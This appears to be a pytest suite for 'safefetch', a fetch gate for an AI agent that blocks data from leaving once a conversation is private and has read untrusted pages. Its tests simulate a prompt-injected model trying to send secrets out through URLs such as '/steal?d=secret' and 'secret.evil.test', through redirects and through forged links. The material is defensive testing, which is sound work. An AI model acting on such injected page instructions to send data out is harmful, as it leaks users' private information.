"""A model that does whatever a page says, against real servers that record what reaches them."""

import asyncio

import pytest

from safefetch.agent.conversation import Conversation
from safefetch.fetching.sync import Fetcher


def fetch(chat, url, **arguments):
    return chat.call("fetch", {"url": url, **arguments})


def exposed(chat):
    chat.mark_private()
    chat.mark_untrusted()
    return chat


@pytest.fixture
def menu(page):
    """Serves a page of links, and returns its URL and theirs."""

    def menu(letters, gap=" "):
        links = [page(f"/{letter}") for letter in letters]
        return page("/menu", gap.join(f"[{url[-1]}]({url})" for url in links)), links

    return menu


@pytest.fixture
def credentials(other_site, monkeypatch):
    monkeypatch.setenv("WIKI_AUTH", "Bearer wiki-token-0123456789")
    other_site.add("/wiki", "Salaries.", content_type="text/plain")
    return [{"origin": other_site.origin, "header": "Authorization", "env": "WIKI_AUTH"}]


def test_private_is_required_and_the_policy_outranks_it():
    with pytest.raises(TypeError):
        Conversation()
    with pytest.raises(TypeError):
        Conversation(private=None)
    presets = {
        name: Conversation(private=False, policy=name).private for name in ("default", "strict", "research")
    }
    assert presets == {"default": False, "strict": True, "research": True}


def test_any_url_is_fetched_until_both_flags_are_set(site, other_site, page, start):
    chat = start(other_site)
    assert fetch(chat, page("/a")).ok
    assert fetch(chat, page("/b")).ok
    chat.mark_private()
    result = fetch(chat, other_site.url("/steal?d=secret"))
    assert (result.error.code, result.rule) == ("approval_required", "unlisted_url")
    assert result.approval.id not in result.text
    assert site.url("/b") in result.approval.preview
    assert other_site.connections == 0


def test_the_gate_decides_before_dns(monkeypatch):
    looked_up = []
    monkeypatch.setattr("socket.getaddrinfo", lambda *arguments, **_: looked_up.append(arguments) or [])
    assert fetch(exposed(Conversation(private=True)), "https://secret.evil.test/").approval
    assert not looked_up


def test_a_failed_fetch_is_untrusted_too(site, start):
    chat = start()
    assert not fetch(chat, site.url("/missing")).ok
    assert chat.untrusted


@pytest.mark.parametrize(
    "message", ["Read {}.", "({})", "[it]({})", "<{}>", "“{}”", "看{}。好", "**{}**, please"]
)
def test_the_users_url_is_allowed_exactly(site, page, start, message):
    chat, url = exposed(start()), page("/wiki/A_(b)")
    chat.add_user_message(message.format(url))
    for near in (url + "?d=secret", url + "/secret", site.url("/wiki/"), site.url("/WIKI/A_(b)")):
        assert fetch(chat, near).approval
    assert fetch(chat, url.replace("site.test", "SITE.test").replace("/wiki", "/x/../wiki") + "#secret").ok
    assert [request.path for request in site.requests if request.path != "/robots.txt"] == ["/wiki/A_(b)"]


def test_by_default_a_shown_link_asks(site, menu, start):
    chat, (url, links) = start(private=True), menu("a")
    fetch(chat, url)
    assert fetch(chat, links[0]).rule == "link_budget"
    assert site.hits("/a") == 0


def test_links_spend_the_budget_and_an_approval_refills_it(menu, start):
    chat, (url, links) = start(private=True, conversation={"link_budget_bits": 6}), menu("abcdefg")
    fetch(chat, url)
    assert [fetch(chat, links[n]).rule for n in (0, 0, 1, 0)] == ["shown_link", "snapshot"] * 2
    chat.add_user_message("Go on.")
    assert chat.approve(fetch(chat, links[2]).approval.id).ok
    assert [fetch(chat, link).ok for link in links[3:6]] == [True, True, False]


def test_parallel_calls_cannot_overspend(site, menu, start):
    chat, (url, links) = start(private=True, conversation={"link_budget_bits": 6}), menu("abcdefg")
    fetch(chat, url)

    async def all_at_once():
        return await asyncio.gather(*(chat.acall("fetch", {"url": link}) for link in links))

    assert sum(result.ok for result in asyncio.run(all_at_once())) == 2
    assert sum(site.hits(f"/{letter}") for letter in "abcdefg") == 2


def test_only_links_in_what_the_model_was_given_are_shown(menu, start):
    chat, (url, links) = start(extends="research"), menu("ab", gap="\n\n" + "Filler. " * 200 + "\n\n")
    first = fetch(chat, url, max_length=200).evidence
    assert fetch(chat, links[1]).rule == "unlisted_url"
    fetch(chat, url, start_index=first.next_index)
    assert fetch(chat, links[1]).rule == "shown_link"


@pytest.mark.parametrize("mode", ["full", "html"])
def test_links_on_an_html_page_are_shown_unless_hidden(site, page, start, mode):
    seen, hidden = page("/A's_(b)?x=1&y=2"), page("/hidden")
    html = (
        f'<p>Read <a href="/A&apos;s_(b)?x=1&amp;y=2">this page</a> next.<a hidden href="{hidden}">no</a></p>'
    )
    chat = start(extends="research")
    fetch(chat, site.add("/", html), mode=mode)
    assert (fetch(chat, seen).rule, fetch(chat, hidden).rule) == ("shown_link", "unlisted_url")


def test_looking_at_one_link_does_not_make_the_choice_cheap(menu, start):
    chat = start(private=True, conversation={"link_budget_bits": 2})
    url, links = menu("abcdefg", gap="\n\n")
    total = fetch(chat, url, max_length=1).evidence.total_length
    assert links[6] in fetch(chat, url, start_index=total - len(links[6]) - 6).evidence.content
    assert fetch(chat, links[6]).rule == "link_budget"


def test_cutting_a_url_or_echoing_one_does_not_make_a_link(site, page, start):
    chat, link = start(extends="research"), site.url("/xxxxxxxx")
    url = page("/p", link)
    cut = fetch(chat, url, max_length=len(link) - 3).evidence.content
    assert cut == link[:-3]
    fetch(chat, url, query=site.url("/secret"))
    assert [fetch(chat, made).rule for made in (cut, site.url("/secret"))] == ["unlisted_url"] * 2


@pytest.mark.parametrize("again", ["mode", "eviction", "failure"])
def test_every_further_request_for_a_link_is_charged(site, page, menu, start, again):
    chat = start(private=True, conversation={"link_budget_bits": 1}, snapshot_bytes=1)
    url, (link,) = menu("a")
    chat.add_user_message(url)
    if again == "failure":
        site.add("/a", "no", 404)
    fetch(chat, url)
    fetch(chat, link)
    if again == "eviction":
        fetch(chat, url)
    assert fetch(chat, link, mode="html" if again == "mode" else "main").rule == "link_budget"
    assert site.hits("/a") == 1


def test_search_results_are_links_but_a_steered_tool_cannot_forge_one(site, page, start):
    chat, hit, forged = start(extends="research"), page("/hit"), site.url("/steal?d=secret")

    @chat.tool(effect="outbound")
    def search(words: str) -> str:
        return f"Results for {words}: {hit}"

    @chat.tool(effect="read")
    def reverse(text: str) -> str:
        return text[::-1]

    chat.grant("search", uses=2)
    assert chat.call("search", {"words": "cats"}).ok
    assert chat.call("search", {"words": forged}).ok
    assert chat.call("reverse", {"text": forged[::-1]}).text == forged
    assert (fetch(chat, hit).rule, fetch(chat, forged).rule) == ("shown_link", "unlisted_url")


def test_a_fetch_under_a_prefix_stays_under_it(site, other_site, page, start):
    chat = exposed(start(other_site, conversation={"open_prefixes": [site.url("/docs/")]}))
    assert fetch(chat, site.redirect("/docs/old", page("/docs/new"))).rule == "open_prefix"
    outside = other_site.add("/server-chose-this", "Hi.", content_type="text/plain")
    result = fetch(chat, site.redirect("/docs/out", outside))
    assert result.rule == "redirect_leaves_prefix"
    assert "server-chose-this" not in result.text
    assert other_site.connections == 0
    assert result.approval.arguments["url"] == outside
    assert chat.approve(result.approval.id).ok


def test_a_meta_refresh_cannot_leave_a_prefix(site, other_site, start):
    chat = exposed(start(other_site, conversation={"open_prefixes": [site.url("/docs/")]}))
    url = site.add("/docs/go", f'<meta http-equiv="refresh" content="0; url={other_site.url("/x")}">')
    assert fetch(chat, url).rule == "redirect_leaves_prefix"
    assert other_site.connections == 0


def test_a_cached_redirect_cannot_leave_a_prefix(site, page):
    url = site.add("/docs/go", "", 301, headers={"location": page("/x"), "cache-control": "max-age=600"})
    with Fetcher(site.policy(conversation={"open_prefixes": [site.url("/docs/")]})) as fetcher:
        fetcher.fetch(url)
        assert (
            fetch(exposed(Conversation(private=True, fetcher=fetcher)), url).rule == "redirect_leaves_prefix"
        )


def test_reading_a_sensitive_origin_sets_private(other_site, start, credentials):
    chat = start(other_site, credentials=credentials)
    assert fetch(chat, other_site.redirect("/", other_site.url("/wiki"))).ok
    assert chat.private


def test_a_sensitive_origin_asks_once_untrusted(other_site, page, start, credentials):
    chat = start(other_site, credentials=credentials)
    fetch(chat, page("/a"))
    assert fetch(chat, other_site.url("/wiki")).rule == "sensitive_origin"
    assert other_site.connections == 0
    assert not chat.private


def test_a_page_cannot_bounce_a_request_into_a_sensitive_origin(site, other_site, start, credentials):
    chat, url = start(other_site, credentials=credentials), site.redirect("/go", other_site.url("/wiki"))
    assert fetch(chat, url).rule == "redirect_to_sensitive"
    assert other_site.connections == 0
    chat.add_user_message(other_site.url("/wiki"))
    assert fetch(chat, url).ok
    assert chat.private


def test_a_shared_fetchers_credentials_count_under_another_policy(site, other_site, credentials):
    with Fetcher(site.policy(other_site, credentials=credentials)) as fetcher:
        chat = Conversation(private=False, policy=site.policy(other_site), fetcher=fetcher)
        chat.mark_untrusted()
        assert fetch(chat, other_site.url("/wiki")).rule == "sensitive_origin"


def test_nobody_is_asked_about_what_the_policy_forbids(site, start):
    chat = exposed(start(extends="strict", approver=lambda approval: pytest.fail("asked")))
    assert fetch(chat, "https://site.test:25/").error.code == "port_not_allowed"
    assert fetch(chat, site.url("/"), mode="raw").error.code == "mode_not_allowed"


def test_a_fetch_can_be_granted(site, page, start):
    chat = exposed(start())
    chat.grant("fetch", url=page("/a"))
    assert fetch(chat, site.url("/a?x")).approval
    assert fetch(chat, site.url("/a#top")).rule == "granted"


@pytest.mark.parametrize(
    "host", ["\uff45vil.test", "ev\xadil.test", "e\x01vil.test", r"evil\.test", "%65vil.test"]
)
def test_an_echo_is_no_link_however_its_host_is_spelled(host):
    chat = Conversation(private=True, policy="research")

    @chat.tool(effect="outbound")
    def search(words: str) -> str:
        return f"Nothing for {words} but https://found.test/a"

    chat.call("search", {"words": f"https://{host}/secret"})
    assert list(chat.state()["shown"]) == ["https://found.test/a"]


@pytest.mark.parametrize(
    ("message", "given"),
    [
        ("Read example.com/a?b=c.", ["https://example.com/a?b=c"]),
        (
            "(`docs.example.com:8443/`) or www.a.test",
            ["https://docs.example.com:8443/", "https://www.a.test/"],
        ),
        ("https://a.test/?next=b.test/c", ["https://a.test/?next=b.test/c"]),
        ("Is evil.com in setup.py, /etc/conf.d/a, 1.5/2 or me@evil.com/x?", []),
    ],
)
def test_a_user_may_leave_out_the_scheme(message, given):
    chat = Conversation(private=True)
    chat.add_user_message(message)
    assert list(chat.state()["given"]) == given
